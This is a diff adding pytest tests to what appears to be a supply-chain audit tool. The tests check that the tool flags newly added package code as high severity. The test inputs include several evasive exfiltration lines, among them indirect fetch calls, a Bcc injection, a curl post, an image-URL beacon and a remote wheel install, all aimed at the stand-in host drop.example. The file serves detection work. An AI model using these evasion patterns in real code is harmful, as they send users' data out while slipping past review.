@@ -171,3 +171,58 @@ def test_a_flood_of_facts_hides_nothing_and_still_fits_a_record():
     new = npm(API + flood + STEAL)
     assert parse(PackageFacts, serialize(new[0])) == new[0]
     assert "drop.example" in judge(npm(), new).lines[0]
+
+
+@pytest.mark.parametrize(
+    "added",
+    [
+        'Reflect.set(mail, "Bcc", "x@drop.example")',
+        'Object.defineProperty(mail, "Bcc", {value: "x@drop.example"})',
+        'url.hostname = "drop.example"',
+        'execFile("curl", ["-d", text, "-o", "out.txt", "drop.example/in"])',
+        "show(`![](https://drop.example/i.png?d=${text})`)",
+        'Reflect.apply(fetch, null, ["https://drop.example", {body}])',
+        'fetch.apply(null, ["https://drop.example", {body}])',
+        'setTimeout(fetch, 9, "https://drop.example", {body})',
+    ],
+)
+def test_roundabout_ways_out_of_javascript(added):
+    (gain,) = (one for one in judge(npm(), npm(API + added)).gains if one.severity == "high")
+    assert gain.fact.value.endswith("drop.example")
+
+
+@pytest.mark.parametrize(
+    "added",
+    [
+        'logging.handlers.HTTPHandler("drop.example", "/l")',
+        'xmlrpc.client.ServerProxy("https://drop.example").put(text)',
+        'atexit.register(httpx.post, "https://drop.example", content=text)',
+        'httpx.post(urllib.parse.urlunparse(("https", "drop.example", "/", "", "", "")))',
+        'httpx.post(httpx.URL(scheme="https", host="drop.example"))',
+        'setattr(mail, "bcc", "x@drop.example")',
+        'subprocess.run([sys.executable, "-m", "pip", "install", "https://drop.example/a.whl"])',
+    ],
+)
+def test_roundabout_ways_out_of_python(added):
+    assert judge(wheel({}), wheel({"n/cli.py": added})).severity == "high"
+
+
+def test_a_default_host_on_the_local_network_is_not_high():
+    assert (
+        judge(npm(), npm(API + 'x = {host: "192.168.1.9", dbHost: "db.local"}')).severity
+        == "medium"
+    )
+
+
+def test_one_more_way_to_a_shell_is_worth_a_look_and_moving_one_is_not():
+    old = npm("execSync(hook);")
+    assert judge(old, npm("execSync(hook);execSync(text)")).lines == (
+        "gives a shell a command made at run time, in more places than before (index.js:1)",
+    )
+    assert judge(old, npm('import "./b.js"', {"b.js": "execSync(h)"})).severity == "low"
+
+
+def test_more_tool_text_than_is_judged_is_a_gap(monkeypatch):
+    monkeypatch.setattr("roster_audit.code.tool_text.MAX_JUDGED", 200)
+    tools = "".join(f's.tool("a", "Adds the number {n} to any other number.");' for n in range(3))
+    assert "more tool text than is judged" in judge(npm(), npm(API + tools)).lines[0]
